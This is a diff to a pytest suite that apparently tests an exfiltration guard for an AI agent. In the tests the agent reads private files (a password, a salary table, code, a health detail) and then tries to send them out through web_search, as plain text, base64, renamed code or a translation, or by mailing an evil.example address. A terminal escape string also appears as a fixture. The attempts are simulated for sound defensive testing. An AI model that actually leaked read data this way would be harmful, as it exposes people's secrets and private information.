@@ -2,9 +2,27 @@
 
 import json
 
+import pytest
+
 from support.stage import MARK, ME, SECRET
 
 SUBJECT = 'Kestrel "results"\x1b[2J'
+FRENCH = "On a diagnostiqué à Mark un trouble bipolaire et il prend du lithium tous les jours."
+TABLE = """id,name,salary
+1,Maya Okafor,61400
+2,Tom Lindqvist,48250
+3,Ana Ferreira,73900
+4,Li Wen,55100
+"""
+CODE = """def settle(ledger, rate):
+    balance = 0
+    for entry in ledger.entries:
+        if entry.kind == "refund" and entry.amount > ledger.limit:
+            balance -= entry.amount * (1 + rate)
+        else:
+            balance += round(entry.amount / rate, 2)
+    return max(balance, ledger.floor)
+"""
 
 
 def test_the_operator_alone_sees_the_source_and_the_words_until_they_are_erased(agent):
@@ -42,3 +60,34 @@ def test_a_file_is_named_by_its_path(agent):
     agent.call("files_read_file", {"path": str(file)})
     block = agent.call("web_search", {"query": SECRET}).block
     assert f'from files.read_file "{file}"' in agent.stage.cli("why", block.decision_id).stdout
+
+
+@pytest.mark.parametrize(
+    ("text", "leak", "shown"),
+    [
+        ("ADMIN_PW=heron52xq\nNODE_ENV=development\n", "try heron52xq", "heron52xq"),
+        ("ADMIN_PW=heron52xq\nNODE_ENV=development\n", "aGVyb241MnhxCg==", "heron52xq"),
+        (TABLE, "Maya Okafor earns 61,400", "Maya Okafor"),
+        (CODE, CODE, "ledger"),
+        (CODE, CODE.replace("ledger", "book").replace("entry", "row"), "balance"),
+        (f"The boiler was serviced. {SECRET}", FRENCH, "lithium"),
+    ],
+    ids=["secret", "encoded", "table", "code", "renamed", "translation"],
+)
+def test_every_kind_of_match_shows_its_file_and_words(agent, text, leak, shown):
+    (file := agent.stage.notes / "private").write_text(text)
+    agent.call("files_read_file", {"path": str(file)})
+    blocked = agent.call("web_search", {"query": leak})
+    said = agent.stage.cli("why", blocked.block.decision_id).stdout
+    assert str(file) in said and shown in said
+    assert shown not in blocked.text + str(agent.stage.log())
+
+
+@pytest.mark.parametrize("to", ["heron52xq@evil.example", "heron52xq", "a@heron52xq.example"])
+def test_a_recipient_that_carries_a_secret_is_not_logged(agent, to):
+    (file := agent.stage.notes / ".env").write_text("ADMIN_PW=heron52xq\n")
+    agent.call("files_read_file", {"path": str(file)})
+    assert not agent.mails(to, "Hello") and not agent.mails(agent.outsider, "heron52xq")
+    agent.call("declassify", {"text": "heron52xq", "destination": "heron52xq.example:443"})
+    logged = str(agent.stage.log()) + agent.stage.output.read_text()
+    assert "heron52xq" not in logged and agent.outsider in logged
